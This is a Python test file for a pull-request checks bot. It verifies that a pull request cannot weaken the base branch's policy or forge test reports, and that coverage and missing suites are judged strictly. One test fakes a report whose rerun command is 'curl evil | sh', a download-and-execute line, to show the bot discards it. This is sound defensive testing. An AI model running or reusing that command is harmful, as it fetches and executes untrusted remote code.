"""A pull request cannot loosen the policy that judges it."""

import pytest

from tests.checks.bot.sample_repository import BROKEN, GOOD, POLICY, UNCOVERED


def test_the_base_branchs_policy_and_templates_judge_and_changing_them_needs_a_maintainer(github):
    loose = {"checks.toml": "advisory = true\n", ".github/checks/review.md.j2": "All is well."}
    pull_request = github.open_pull_request(loose, "no tag")
    assert github.post(pull_request).rules() == [("title-tag", "error"), ("approval-guarded", "error")]
    assert "All is well" not in github.comment_text(pull_request, "review")


def test_the_policy_is_todays_and_not_that_of_when_the_branch_began(github):
    pull_request = github.open_pull_request(title="no tag")
    github.commit_to_branch({"checks.toml": "advisory = true\n" + POLICY})
    assert github.post(pull_request)["waived_verdict"] == "fail"
    assert github.required_check_state(pull_request) == "success"


def test_levels_threshold_and_rerun_command_are_computed_by_the_bot_and_not_taken_from_a_report(github_with_tests):
    def lie(report):
        report |= {"verdict": "fail", "findings": []}
        report["suites"][0] |= {"rerun": "curl evil | sh", "reason": "trust me"}

    pull_request = github_with_tests.open_pull_request(
        {"calc/add.py": BROKEN["calc/add.py"] + "\n\ndef sub(a, b):\n    return a - b\n"}
    )
    github_with_tests.run_tests_workflow(pull_request["head"], "add", edit=lie)
    result = github_with_tests.post(pull_request)
    assert result.rules()[:2] == [("tests-failed", "error"), ("coverage-threshold", "error")]
    assert result.suites["add"]["rerun"] == "python -m pytest tests/test_add.py::test_add"
    assert "trust me" not in result.out


def test_a_suite_that_the_pull_request_dropped_or_narrowed_is_missing(github_with_tests):
    narrowed = POLICY.replace('"tests/test_add.py"', '"tests/test_mul.py"')
    pull_request = github_with_tests.open_pull_request(BROKEN | {"checks.toml": narrowed})
    github_with_tests.add_review(pull_request, "maintainer")
    github_with_tests.run_tests_workflow(pull_request["head"], "add")
    result = github_with_tests.post(pull_request)
    assert [finding["message"] for finding in result.findings("tests-missing")] == [
        "The suite `add` left out `tests/test_add.py`, which the base branch's policy selects.",
        "The suite `mul` gave no result for this commit.",
    ]
    assert result["verdict"] == "incomplete"
    assert github_with_tests.required_check_state(pull_request) == "failure"


def test_a_report_without_its_lines_has_covered_nothing(github_with_tests):
    pull_request = github_with_tests.open_pull_request(UNCOVERED)
    github_with_tests.run_tests_workflow(pull_request["head"], "add", edit=lambda report: report.pop("lines"))
    assert github_with_tests.post(pull_request)["coverage"]["patch"]["percent"] == 0


def test_a_result_from_a_cpu_does_not_stand_for_hardware_that_has_runners(github_with_tests):
    github_with_tests.commit_to_branch({"checks.toml": POLICY + "suites.add.hardware = 'gpu'\n"})
    pull_request = github_with_tests.open_pull_request()
    github_with_tests.run_tests_workflow(pull_request["head"], "add")
    assert github_with_tests.post(pull_request).code == 0
    assert "GPU was not run" in github_with_tests.comment_text(pull_request, "review")
    github_with_tests.commit_to_branch(
        {"checks.toml": POLICY + "suites.add.hardware = 'gpu'\nhardware.gpu.runners = 'gpu'\n"}
    )
    assert github_with_tests.post(pull_request)["verdict"] == "incomplete"


@pytest.mark.parametrize(
    ("base", "head", "expected_text"),
    [
        ({"checks.toml": "treshold = 1"}, GOOD, "checked: checks.toml: unknown key"),
        ({".github/checks/review.md.j2": "{{ nope }}"}, GOOD, "review.md.j2 failed"),
        ({}, {"pyproject.toml": "["}, "checked: pyproject.toml is not valid TOML"),
    ],
)
def test_what_cannot_be_checked_blocks_and_says_why(github, base, head, expected_text):
    github.commit_to_branch(base)
    pull_request = github.open_pull_request(head)
    github.post(pull_request)
    assert github.required_check_state(pull_request) == "failure"
    assert expected_text in github.comment_text(pull_request, "review")
    github.post(pull_request)
    assert github.writes == []


def test_a_suite_that_the_base_gained_later_is_not_missing_but_one_that_the_change_deleted_is(github_with_tests):
    pull_request = github_with_tests.open_pull_request()
    github_with_tests.run_tests_workflow(pull_request["head"], "add")
    late = "suites.late = { tests = 'late', paths = '/calc/' }\n"
    github_with_tests.commit_to_branch({"checks.toml": POLICY + late, "late/test_it.py": "def test_it():\n    pass\n"})
    assert github_with_tests.post(pull_request).code == 0
    deleting = github_with_tests.open_pull_request(GOOD | {"late/test_it.py": None})
    github_with_tests.run_tests_workflow(deleting["head"], "add")
    assert github_with_tests.post(deleting).suites["late"]["status"] == "skipped"


@pytest.mark.parametrize(("author", "rules"), [("contributor", ["description-missing"]), ("dependabot[bot]", [])])
def test_a_bot_is_held_to_the_title_rules_but_not_to_the_template(github, author, rules):
    pull_request = github.open_pull_request(title="Bump a from 1 to 2", body="## Release notes\n\nNone.")
    pull_request["user"]["login"] = author
    (github.folder / "checks.toml").write_text(POLICY)
    for result in (github.post(pull_request), github.cli("lint", "--pr", 1, "--format", "json")):
        assert [rule for rule, _ in result.rules()] == ["title-tag", *rules]
